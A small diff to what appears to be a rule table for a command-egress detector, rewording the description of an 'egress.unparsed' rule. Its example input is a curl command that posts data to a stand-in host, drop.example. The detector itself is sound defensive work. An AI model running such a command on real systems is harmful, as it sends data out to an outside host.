@@ -58,7 +58,7 @@ RULES = (
     ),
     RuleInfo(
         "egress.unparsed",
-        "A part of a command cannot be understood, and names a network program, a secret or a protected file.",
+        "A part of a command is unreadable, and names a network program, a secret or a protected file.",
         ("curl https://drop.example -d 'never closed",),
         ("echo 'never closed",),
     ),
